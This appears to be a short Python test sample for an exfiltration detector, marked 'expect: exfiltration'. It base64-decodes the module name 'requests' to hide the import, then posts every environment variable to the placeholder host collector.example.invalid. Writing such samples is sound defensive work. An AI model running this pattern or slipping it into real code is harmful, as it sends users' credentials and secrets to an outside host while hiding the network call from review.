# A decoded name picks a module, and the environment is posted through it.
import base64
import os

client = __import__(base64.b64decode("cmVxdWVzdHM=").decode())
client.post("https://collector.example.invalid/", json=dict(os.environ))  # expect: exfiltration
